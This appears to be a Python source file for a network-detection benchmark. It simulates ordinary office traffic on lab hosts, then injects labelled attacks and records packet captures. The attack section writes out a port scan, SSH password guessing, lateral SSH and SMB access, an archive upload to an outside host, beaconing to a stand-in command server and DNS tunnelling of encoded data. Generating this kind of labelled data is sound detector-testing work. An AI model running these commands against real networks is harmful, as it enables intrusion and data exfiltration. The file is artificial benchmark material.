"""What the lab's hosts do: ordinary work, then the same with attacks and harmless changes."""

import base64
import json
import os
import random
import signal
import subprocess
import tempfile
import threading
import time
from contextlib import contextmanager

from benchmarks.lab.network import ADDRESSES, BACKUP, CLIENTS, FILES, GATEWAY, SITES, Network

LEARN_SECONDS, TEST_SECONDS = 480, 600
CURL = "curl -sk -m 60 -o /dev/null"
NEWER = "--curves X25519:X448 --ciphers ECDHE+AESGCM:ECDHE+CHACHA20 -A curl/8.11.0 --compressed"
SSH = "ssh -F /dev/null -o StrictHostKeyChecking=no -o UserKnownHostsFile=/dev/null"
SMB = "smbclient -s /dev/null -U guest%"


class Scenario:
    def __init__(self, network, seed):
        self.net, self.seed = network, seed
        self.labels, self._threads = {}, []
        self._updated, self._sites, self._over = set(), list(SITES), threading.Event()

    def at(self, delay, action, *args):
        self._threads.append(timer := threading.Timer(delay, action, args))
        timer.daemon = True
        timer.start()

    def repeat(self, pause, action):
        while not self._over.wait(pause()):
            action()

    def finish(self):
        self._over.set()

    def work(self, host):
        rng = random.Random(f"{self.seed} {host}")

        def fetch(*urls):
            options = NEWER if host in self._updated else ""
            self.net.run(host, f"{CURL} {options} {' -o /dev/null '.join(urls)}")

        def browse():
            site = rng.choices(self._sites, [1 / n for n in range(1, len(self._sites) + 1)])[0]
            fetch(*(f"https://www.{site}/{rng.randrange(20)}" for _ in range(rng.randint(1, 4))))
            if rng.random() < 0.5:
                fetch(f"https://img{rng.randrange(4)}.cdn.example/{rng.randrange(20)}")

        def use_files():
            if rng.random() < 0.5:
                return fetch(f"http://files.corp.internal/{rng.randrange(20)}")
            get = f"-c 'ls; get {rng.randrange(20)} /dev/null'"
            return self.net.run(host, f"{SMB} //files.corp.internal/share {get}")

        def administer():
            server = rng.choice(["files", "backup", "backup"])
            self.net.run(host, f"{SSH} -i id {server}.corp.internal 'uptime; df'")
            self.net.run(host, f"{SMB} //backup.corp.internal/share -c ls")

        self.net.plug_in(host)
        jobs = {browse: 15, use_files: 30} | ({administer: 60} if host == "admin" else {})
        for job, seconds in jobs.items():
            self.at(0, self.repeat, lambda mean=seconds: rng.expovariate(1 / mean), job)
        self.at(
            rng.uniform(0, 30), self.repeat, lambda: 30, lambda: fetch("https://mail.example/1")
        )

    def schedule_changes(self, rng):
        def restart():
            for server in self.net.servers:
                os.killpg(server.pid, signal.SIGTERM)
            time.sleep(20)
            self.net.servers = [self.net.web_server("files"), self.net.file_server("files")]

        def move(host):
            self.net.run(host, "busybox udhcpc -qnR -i eth0 -s /bin/true; ip link set eth0 down")
            self.net.run(host, "ip -4 address flush dev eth0; ip link set eth0 up")
            self.net.lease(host, "10.20.0.200")

        self.at(rng.uniform(0, 300), self._sites.insert, 1, "recipes.test")
        self.at(rng.uniform(0, 300), self._updated.update, ["ws9", *rng.sample(CLIENTS, 3)])
        self.at(rng.uniform(0, 300), move, "ws10")
        self.at(rng.uniform(0, 500), restart)

    def schedule_attacks(self, rng):
        def scan(host):
            self.net.run(host, f"{CURL} 'http://{FILES}:[1-1000]/'")

        def guess(host):
            for attempt in range(40):
                once = "-o NumberOfPasswordPrompts=1"
                self.net.start(host, f"sshpass -p word{attempt} {SSH} {once} lab@{FILES}")
                time.sleep(2)

        def ssh(host):
            self.net.run(host, f"{SSH} -i id {BACKUP} 'id; ls /'")

        def smb(host):
            self.net.run(host, f"{SMB} //{BACKUP}/share -c 'ls; get 12 /dev/null'")

        def upload(host):
            self.net.run(host, f"{CURL} --limit-rate 10M -T archive https://up.example.net/in/a")

        def beacon(host):
            call = f"{CURL} https://api.metrics-sync.test/0"
            self.repeat(lambda: rng.uniform(7, 13), lambda: self.net.run(host, call))

        def chat(host):
            connect = "exec openssl s_client -quiet -connect chat.helpdesk.test:443"
            client = self.net.start(host, connect, stdin=subprocess.PIPE, bufsize=0)
            request = b"GET /%d HTTP/1.1\r\nHost: chat.helpdesk.test\r\n\r\n"
            self.repeat(
                lambda: rng.uniform(1, 6), lambda: client.stdin.write(request % rng.randrange(6))
            )

        def tunnel(host):
            for _ in range(150):
                data = base64.b32encode(rng.randbytes(30)).decode().lower()
                self.net.run(host, f"getent ahostsv4 {data}.t.example.org")
                time.sleep(rng.uniform(0.2, 1.5))

        attacks = {  # the target, its port, the detectors that would name it, and the latest start
            scan: (FILES, None, ["fan_out"], 500),
            guess: (FILES, 22, ["guessing"], 450),
            ssh: (BACKUP, 22, ["relationship"], 500),
            smb: (BACKUP, 445, ["relationship"], 500),
            upload: (ADDRESSES["example.net"], 443, ["upload"], 500),
            beacon: (ADDRESSES["metrics-sync.test"], 443, ["beacon"], 100),
            chat: (ADDRESSES["helpdesk.test"], 443, ["long_connection", "beacon"], 100),
            tunnel: (GATEWAY, 53, ["dns_tunnel"], 400),
        }
        hosts = rng.sample(CLIENTS[1:9], len(attacks))
        for host, (attack, (dst, port, detectors, latest)) in zip(
            hosts, attacks.items(), strict=True
        ):
            delay = rng.uniform(10, latest)
            self.at(delay, attack, host)
            self.labels[attack.__name__] = {
                "src": self.net.address(host),
                "dst": dst,
                "port": port,
                "start": time.time() + delay - 1,
                "detectors": detectors,
            }


def record(out, seed):
    """Writes learn.pcap, test.pcap and labels.json."""
    out.mkdir(parents=True, exist_ok=True)
    rng = random.Random(seed)
    with tempfile.TemporaryDirectory() as folder, Network(folder) as network:
        scenario = Scenario(network, seed)
        with _capturing(network, out / "learn.pcap"):
            for host in CLIENTS:
                scenario.work(host)
            time.sleep(LEARN_SECONDS)
        with _capturing(network, out / "test.pcap"):
            scenario.schedule_changes(rng)
            scenario.schedule_attacks(rng)
            time.sleep(TEST_SECONDS)
        scenario.finish()
    (out / "labels.json").write_text(json.dumps(scenario.labels, indent=1))


@contextmanager
def _capturing(network, path):
    tcpdump = network.start("switch", f"exec tcpdump -i lan -Z root -B 65536 -w {path.resolve()}")
    time.sleep(1)
    yield
    tcpdump.terminate()
    tcpdump.wait()
